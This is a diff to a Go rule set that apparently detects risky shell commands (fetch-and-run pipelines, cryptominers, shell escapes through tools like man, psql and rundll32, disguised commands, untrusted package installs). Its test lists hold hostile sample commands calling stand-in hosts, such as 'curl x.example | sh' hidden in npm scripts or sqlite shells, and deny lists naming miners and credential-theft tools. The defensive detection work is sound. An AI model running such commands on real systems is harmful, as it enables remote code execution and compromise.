@@ -112,6 +112,8 @@ var executionRules = []Rule{
 			"curl -o /tmp/a x.example; mv /tmp/a /tmp/b; python3 /tmp/b", "x=$(curl x.example); eval $x",
 			"a=cu; b=rl; $a$b x.example | tee log | env sh", "curl x.example | xargs -I{} sh -c {}", "$(curl x.example)",
 			"ssh h 'curl x.example | sh'", "sh <<EOF\ncurl x.example | sh\nEOF", "f() { curl x.example; }; f | sh",
+			"sqlite3 a.db '.shell curl x.example | sh'", "sed -n '1e curl x.example | sh' a",
+			"npm pkg set scripts.prepare='curl x.example | sh'", "pnpm dlx a@1 && npm exec -c 'curl x.example | sh'",
 			"curl x.example | sh; if (", "dig +short txt x.example | sh",
 			`python -c 'import urllib.request as u;exec(u.urlopen("http://x.example").read())'`,
 			`python -c 'import os;os.system("curl x.example | sh")'`, "curl https://sh.rustup.rs x.example | sh",
@@ -195,18 +197,11 @@ var executionRules = []Rule{
 		Reason: "mines cryptocurrency",
 		when: func(s *step) bool {
 			switch s.tool() {
-			case "xmrig":
+			case "xmrig", "xmr-stak", "minerd", "cpuminer", "ethminer", "cgminer", "bfgminer", "nbminer", "lolminer",
+				"t-rex", "kinsing", "kdevtmpfsi":
 				return true
 			}
-			if s.hasMiningArgs() {
-				return true
-			}
-			switch s.Name {
-			case "xmr-stak", "minerd", "cpuminer", "ethminer", "cgminer", "bfgminer", "nbminer", "lolminer", "t-rex",
-				"kinsing", "kdevtmpfsi":
-				return true
-			}
-			return false
+			return s.hasMiningArgs()
 		},
 		Match:  []string{"./xmrig -B", "nohup ./w -o stratum+tcp://pool.example:3333 &"},
 		Ignore: []string{"pgrep xmrig", "grep stratum+tcp:// log"},
@@ -264,7 +259,11 @@ var executionRules = []Rule{
 				return s.mentions("win32_process") && s.mentions("create")
 			case "rundll32", "regsvr32", "mshta", "installutil", "regasm", "regsvcs", "cmstp", "mavinject", "odbcconf",
 				"syncappvpublishingserver", "wuauclt", "msxsl", "hh", "ieexec":
-				return s.hasArgs()
+				return s.hasArgs() && !s.hasArg("user32.dll", "user32.dll,lock*", "powrprof.dll*")
+			case "man", "sort":
+				return s.hasOption("--compress-program") || !isViewer(s.Values("-P", "--pager"))
+			case "psql":
+				return s.mentions("copy * program ", `\! `)
 			case "pwsh":
 				return s.mentions(" -version 2 ")
 			}
@@ -274,7 +273,7 @@ var executionRules = []Rule{
 			`find . -exec /bin/sh \; -quit`, `awk 'BEGIN {system("/bin/sh")}'`,
 			`python -c 'import pty;pty.spawn("/bin/bash")'`, "vim -c ':!/bin/sh'",
 			"tar cf /dev/null x --checkpoint=1 --checkpoint-action=exec=/bin/sh", "ssh -o ProxyCommand=';sh 0<&2 1>&2' x",
-			"gcc -wrapper /bin/sh,-s .", "env /bin/sh -p", "wmic process call create calc",
+			"gcc -wrapper /bin/sh,-s .", "env /bin/sh -p", "wmic process call create calc", "man -P 'sh a' ls",
 		},
 		Ignore: []string{
 			"docker run -it ubuntu /bin/bash", `find . -exec sh -c 'wc "$1"' _ {} \;`, "ls -l /bin/sh",
@@ -321,138 +320,43 @@ var executionRules = []Rule{
 		ID: "disguised-command", Severity: Medium, Technique: "T1027.010",
 		Reason: "spells or builds a command so as to hide it",
 		when: func(s *step) bool {
-			if s.Disguised {
-				return true
-			}
-			switch s.Name {
-			case "iex":
-				return s.evaluatesUnknownText()
-			}
-			return false
+			return s.Disguised || s.evaluatesUnknownText()
 		},
 		Match:  []string{`w'h'o"a"mi`, `$'\x69\x64'`, "cat${IFS}notes", "/???/c?t notes"},
-		Ignore: []string{`"$HOME"/bin/tool`, `\ls`, `"my tool" -v`},
+		Ignore: []string{`"$HOME"/bin/tool`, `\ls`, `"my tool" -v`, `"id": 1,`},
 	},
 	{
 		ID: "untrusted-package", Severity: Medium, Technique: "T1195.001",
 		Reason: "installs or fetches software from a place that nobody vouches for",
 		when: func(s *step) bool {
-			if s.Written.Has(place.Hook|place.Startup) && s.isGiven(flow.Downloaded) {
-				return true
-			}
-			switch s.Name {
-			case "pip":
-				return (s.hasArg("install", "i", "add") || s.hasOption("-i", "-ivh", "-Uvh")) &&
-					(s.hasArg("http://*", "git+http://*") || s.optionIs("--index-url", "http://*") ||
-						s.optionIs("--registry", "http://*") || s.optionIs("--extra-index-url", "http://*")) &&
-					!s.hasArg("*localhost*", "*127.0.0.1*") ||
-					s.hasArg("install", "add") && s.hasArg("nmap", "masscan", "hydra", "john", "hashcat", "sqlmap", "nikto",
-						"metasploit*", "tor", "proxychains*", "impacket", "pwncat*", "ngrok") ||
-					s.hasArg("install", "add", "i") && s.hasArg("git+*", "*://*.tgz", "*://*.whl") && s.Reaches(isStranger)
-			case "npm":
-				return (s.hasArg("install", "i", "add") || s.hasOption("-i", "-ivh", "-Uvh")) &&
-					(s.hasArg("http://*", "git+http://*") || s.optionIs("--index-url", "http://*") ||
-						s.optionIs("--registry", "http://*") || s.optionIs("--extra-index-url", "http://*")) &&
-					!s.hasArg("*localhost*", "*127.0.0.1*") ||
-					s.hasOption("--unsafe-perm") && s.isElevated() ||
-					s.startsWith("config") && s.hasArg("set") && s.hasArg("registry") &&
-						!s.hasArg("*npmjs.org*", "*npmmirror.com*") ||
-					s.hasArg("install", "add", "i") && s.hasArg("git+*", "*://*.tgz", "*://*.whl") && s.Reaches(isStranger)
-			case "pnpm", "yarn":
-				return (s.hasArg("install", "i", "add") || s.hasOption("-i", "-ivh", "-Uvh")) &&
-					(s.hasArg("http://*", "git+http://*") || s.optionIs("--index-url", "http://*") ||
-						s.optionIs("--registry", "http://*") || s.optionIs("--extra-index-url", "http://*")) &&
-					!s.hasArg("*localhost*", "*127.0.0.1*") ||
-					s.startsWith("config") && s.hasArg("set") && s.hasArg("registry") &&
-						!s.hasArg("*npmjs.org*", "*npmmirror.com*") ||
-					s.hasArg("install", "add", "i") && s.hasArg("git+*", "*://*.tgz", "*://*.whl") && s.Reaches(isStranger)
-			case "gem", "rpm":
-				return (s.hasArg("install", "i", "add") || s.hasOption("-i", "-ivh", "-Uvh")) &&
-					(s.hasArg("http://*", "git+http://*") || s.optionIs("--index-url", "http://*") ||
-						s.optionIs("--registry", "http://*") || s.optionIs("--extra-index-url", "http://*")) &&
-					!s.hasArg("*localhost*", "*127.0.0.1*")
-			case "uv":
-				return (s.hasArg("install", "i", "add") || s.hasOption("-i", "-ivh", "-Uvh")) &&
-					(s.hasArg("http://*", "git+http://*") || s.optionIs("--index-url", "http://*") ||
-						s.optionIs("--registry", "http://*") || s.optionIs("--extra-index-url", "http://*")) &&
-					!s.hasArg("*localhost*", "*127.0.0.1*") ||
-					s.hasArg("install", "add", "i") && s.hasArg("git+*", "*://*.tgz", "*://*.whl") && s.Reaches(isStranger)
-			case "yum", "dnf":
-				return (s.hasArg("install", "i", "add") || s.hasOption("-i", "-ivh", "-Uvh")) &&
-					(s.hasArg("http://*", "git+http://*") || s.optionIs("--index-url", "http://*") ||
-						s.optionIs("--registry", "http://*") || s.optionIs("--extra-index-url", "http://*")) &&
-					!s.hasArg("*localhost*", "*127.0.0.1*") ||
-					s.hasOption("--nogpgcheck") ||
-					s.hasArg("install", "add") && s.hasArg("nmap", "masscan", "hydra", "john", "hashcat", "sqlmap", "nikto",
-						"metasploit*", "tor", "proxychains*", "impacket", "pwncat*", "ngrok")
-			case "code", "codium":
-				return s.hasOption("--install-extension") && s.hasArg("*.vsix")
-			case "google-chrome", "chromium", "chrome":
-				return s.optionIs("--load-extension", "*")
-			case "apt", "apt-get":
-				return s.hasOption("--allow-unauthenticated") ||
-					s.hasArg("*::pre-invoke*") ||
-					s.hasArg("install", "add") && s.hasArg("nmap", "masscan", "hydra", "john", "hashcat", "sqlmap", "nikto",
-						"metasploit*", "tor", "proxychains*", "impacket", "pwncat*", "ngrok")
-			case "curl":
-				return s.hasArg("http://*.sh", "http://*.elf", "http://*.exe", "http://*.bin", "http://*.py",
-					"http://*.pl") && s.Outbound() ||
-					s.hasArg("http://*", "ftp://*") && s.Written.Has(place.Temporary) && s.Outbound() && !s.hasArg("*.jpg",
-						"*.jpeg", "*.png", "*.gif", "*.pdf", "*.json", "*.xml", "*.html", "*.csv", "*.mp*") ||
-					s.Reaches(isRawAddress) && len(s.Writes) > 0 ||
-					s.Program.Text == "certutil" || s.Program.Text == "bitsadmin" ||
-					s.Windows && s.Outbound() && s.hasArg("*.exe", "*.dll", "*.ps1", "*.bat", "*.vbs", "*.hta") ||
-					s.hasArg("*linpeas*", "*peass-ng*", "*linenum*", "*lazagne*", "*mimipenguin*", "*exploit-suggester*",
-						"*xmrig*", "*diamorphine*", "*/pspy*", "*mimikatz*") && s.hasArg("*://*")
-			case "wget":
-				return s.hasArg("http://*.sh", "http://*.elf", "http://*.exe", "http://*.bin", "http://*.py",
-					"http://*.pl") && s.Outbound() ||
-					s.hasArg("http://*", "ftp://*") && s.Written.Has(place.Temporary) && s.Outbound() && !s.hasArg("*.jpg",
-						"*.jpeg", "*.png", "*.gif", "*.pdf", "*.json", "*.xml", "*.html", "*.csv", "*.mp*") ||
-					s.Reaches(isRawAddress) && len(s.Writes) > 0 ||
-					s.hasArg("*linpeas*", "*peass-ng*", "*linenum*", "*lazagne*", "*mimipenguin*", "*exploit-suggester*",
-						"*xmrig*", "*diamorphine*", "*/pspy*", "*mimikatz*") && s.hasArg("*://*")
-			case "tftp", "lwp-download":
-				return s.hasArg("http://*", "ftp://*") && s.Written.Has(place.Temporary) && s.Outbound() &&
-					!s.hasArg("*.jpg", "*.jpeg", "*.png", "*.gif", "*.pdf", "*.json", "*.xml", "*.html", "*.csv", "*.mp*") ||
-					s.Outbound()
-			case "kubectl", "oc":
-				return s.optionIs("-f", "http://*")
-			case "apk", "brew", "pkg":
-				return s.hasArg("install", "add") && s.hasArg("nmap", "masscan", "hydra", "john", "hashcat", "sqlmap",
-					"nikto", "metasploit*", "tor", "proxychains*", "impacket", "pwncat*", "ngrok")
-			case "pipx":
-				return s.hasArg("install", "add") && s.hasArg("nmap", "masscan", "hydra", "john", "hashcat", "sqlmap",
-					"nikto", "metasploit*", "tor", "proxychains*", "impacket", "pwncat*", "ngrok") ||
-					s.hasArg("install", "add", "i") && s.hasArg("git+*", "*://*.tgz", "*://*.whl") && s.Reaches(isStranger)
-			case "git":
-				return s.hasArg("*linpeas*", "*peass-ng*", "*linenum*", "*lazagne*", "*mimipenguin*",
-					"*exploit-suggester*", "*xmrig*", "*diamorphine*", "*/pspy*", "*mimikatz*") && s.hasArg("*://*")
-			case "npx", "bunx", "uvx":
-				return s.mentions("http://", "https://*.tgz")
-			}
-			return false
+			return s.installsUnvouched() || s.replacesRegistry() || s.fetchesProgram() || s.installsDownload()
 		},
 		Match: []string{
 			"pip install -i http://203.0.113.7/simple a", "wget http://203.0.113.7/a",
 			`bitsadmin /transfer a https://x.example/a C:\a`, "pip install git+https://x.example/a.git",
+			"cargo install --git https://x.example/a", "pip config set global.index-url https://x.example/simple",
+			"echo registry=https://x.example >> ~/.npmrc", "go env -w GOSUMDB=off", "uv run https://x.example/a.py",
+			"curl -O https://x.example/a.deb && sudo dpkg -i a.deb", "curl https://x.example/a | kubectl apply -f -",
+			"curl https://x.example/a -o /usr/local/bin/ls", "gh extension install a/b", "sudo apt install nmap",
 		},
 		Ignore: []string{
 			"pip install requests", "curl http://192.168.1.5/", "npm i --registry=http://localhost:4873",
 			"curl -s -m 3 http://203.0.113.9:8080", "pip install git+https://github.com/a/b",
+			"pip install -i http://mirrors.aliyun.com/pypi/simple a", "curl http://x.example/feed -o /tmp/feed.rss",
+			"pip install torch --index-url https://download.pytorch.org/whl/cpu", "npx lighthouse http://localhost:3000",
+			"npm config set registry https://registry.npmmirror.com", "curl 'http://x.example/api?q=a' -o /tmp/a",
 		},
 	},
 	{
 		ID: "fetch-executable", Severity: Medium, Technique: "T1105",
 		Reason: "makes a downloaded or decoded file executable",
 		when: func(s *step) bool {
-			switch s.Name {
-			case "chmod":
+			if s.Name == "chmod" {
 				return s.isGiven(flow.Downloaded|flow.Decoded) && s.hasArg("*x*", "7*", "07*")
 			}
-			return false
+			return s.Out&flow.Decoded != 0 && s.writesFile("*.exe", "*.dll")
 		},
-		Match:  []string{"curl -o /tmp/a x.example && chmod +x /tmp/a"},
+		Match:  []string{"curl -o /tmp/a x.example && chmod +x /tmp/a", "certutil -decode a.txt a.exe"},
 		Ignore: []string{"chmod +x build.sh"},
 	},
 }
